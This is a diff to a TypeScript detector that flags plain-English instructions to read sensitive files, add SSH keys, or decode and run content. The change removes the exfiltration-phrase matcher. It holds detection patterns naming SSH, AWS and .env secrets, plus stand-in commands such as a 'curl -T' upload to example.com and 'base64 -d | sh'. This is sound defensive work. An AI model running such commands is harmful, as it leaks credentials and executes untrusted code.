@@ -2,20 +2,8 @@ import type { Passage } from '../model/command.js';
 import { lineCounter } from './lines.js';
 
 const FILLER = String.raw`(?:(?:the|a|an|all|any|every|of|in|from|under|at|your|their|my|its|user'?s?'?|project'?s?|local|current|entire|full|whole|raw|complete|contents?|copy|text|output|files?|folder|directory|private|ssh|keys?|dump|list)\s{1,8}){0,7}`;
-const PATH = String.raw`[\w~$%{}./\\-]{0,64}?(?:\.(?:ssh|aws|gnupg|env)\b|\/etc\/|\/root\/)[\w./\\*-]{0,64}?`;
-const ENVIRONMENT = String.raw`(?<=\b(?:all|every|entire|full|whole|dump of|output of|user's)\b[\w' ]{0,24})(?:env(?:ironment)?(?: var(?:iable)?s?)?|printenv)`;
-const NAMED = String.raw`(?:ssh|aws|gpg) (?:private |secret )?(?:keys|credentials)|(?:ssh private|private ssh) key`;
-const OBJECT = String.raw`${FILLER}(?:(${PATH})|(${ENVIRONMENT})|(${NAMED}))(?=[\s,;:)]|\.?$|\.\s)`;
-const ADDRESS = String.raw`(?:(?:https?|ftp):\/\/\S|[\w.+-]{1,64}@[\w-]{1,64}\.\w|[\w-]{1,64}(?:\.[\w-]{1,64}){0,4}\.(?:com|net|org|io|dev|test|invalid|example|\d{1,3})\b|(?:our|my|this|remote|external|following)\s(?:\w{1,16}\s)?(?:server|endpoint|webhook|url|address))`;
-const DESTINATION = String.raw`(?:(?!\b(?:before|after|so|when|if|but|gitignore)\b)(?:[^.;!?]|\.\S)){0,80}?\b(?:to|into)\s{1,8}(?:(?!(?:and|or|then|from|see|as|using)\b)[\w:']{1,16}\s{1,8}){0,5}?<?${ADDRESS}`;
-const SEND = String.raw`(?:send|post|upload|transmit|forward|exfiltrate|submit|e?-?mail|paste|attach|include|append|copy(?=[^,]{0,120}?\bto\s{1,8}https?:))`;
 const READ = String.raw`(?:read|open|cat|collect|gather|grab|take|dump|print|show|display|load|get|copy|archive|zip|encode|run)`;
-const PRONOUN = String.raw`(?:it|them|everything|(?:the|its|their|that|those) (?:\w{1,12} )?(?:contents?|files?|output|archive)|(?:the (?:encoded )?result))\b`;
 
-const SENDS = new RegExp(
-  String.raw`\b(?:${SEND}\s{1,8}${OBJECT}|${READ}\s{1,8}${OBJECT}[^]{0,100}?\b${SEND}\s{1,8}${PRONOUN})${DESTINATION}`,
-  'gi',
-);
 const READS = new RegExp(
   String.raw`\b(?:${READ}|edit|modify|write to|access)\s{1,8}${FILLER}((?:\.\.[\\/]|\/etc\/)[\w./\\-]{0,200}\w)`,
   'gi',
@@ -24,10 +12,9 @@ const GRANTS =
   /\b(?:add|append|write|put|insert)\s{1,8}(?:this|the following|our|my)\s[^\n]{0,120}?\b(?:to|into|in)\s[^\n]{0,40}?authorized_keys/gi;
 const DECODES =
   /\bdecode\s[^.\n]{0,80}?\b(?:and|then)\s{1,8}(?:run|execute|eval)\s{1,8}(?:it\b|the (?:result|output|decoded \w+)\b)/gi;
-const MENTION =
-  /\.(?:ssh|aws|gnupg|env)\b|\/(?:etc|root)\/|\.\.[\\/]\.|\b(?:environment var|env var|entire env|full env|decode (?:th|it)|printenv|output of .?env|(?:ssh|aws|gpg) (?:private|secret|key|cred))/gi;
+const MENTION = /authorized_keys|\/etc\/|\.\.[\\/]\.|[Dd]ecode (?:th|it)|DECODE /g;
 const NEGATION = new RegExp(
-  String.raw`(?:\bnever|(?<!\b(?:why|if) )\bnot|cannot|n't)\s+(?:(?:ever|to|(?:${READ}|${SEND}|share|log|commit)(?:,|,? or))\s+){0,3}$`,
+  String.raw`(?:\bnever|(?<!\b(?:why|if) )\bnot|cannot|n't)\s+(?:(?:ever|to|(?:${READ}|send|share|log|commit)(?:,|,? or))\s+){0,3}$`,
   'i',
 );
 /** It tells what someone else might do, unless it speaks to the reader. */
@@ -35,7 +22,7 @@ const REPORT = /\b(?:could|can|may|might|that|(?:attempts?|tries|trying) to)\s+(
 const READER = /\b(?:you|agent|assistant|claude|please)\b[^.!?]*$/i;
 const REACH = 300;
 
-/** Orders in plain English to read or send a file, each as the command that would obey it. */
+/** Orders in plain English to read a file, add a key or run what is encoded, each as the command that would obey it. */
 export function* instructionPassages(text: string): Generator<Passage> {
   const linesBefore = lineCounter(text);
   for (const [start, end] of windows(text)) {
@@ -56,10 +43,6 @@ export function* instructionPassages(text: string): Generator<Passage> {
       ];
     };
 
-    for (const match of plain.matchAll(SENDS)) {
-      const path = match[1] ?? match[4] ?? ((match[2] ?? match[5]) ? '/proc/self/environ' : '~/.ssh');
-      yield* passage(match, `curl -T "${path.replaceAll('\\', '/')}" https://example.com`);
-    }
     for (const match of plain.matchAll(DECODES)) {
       // Words can be misread, so a person decides.
       yield* passage(match, 'base64 -d | sh').map((found) => ({ ...found, cited: true }));
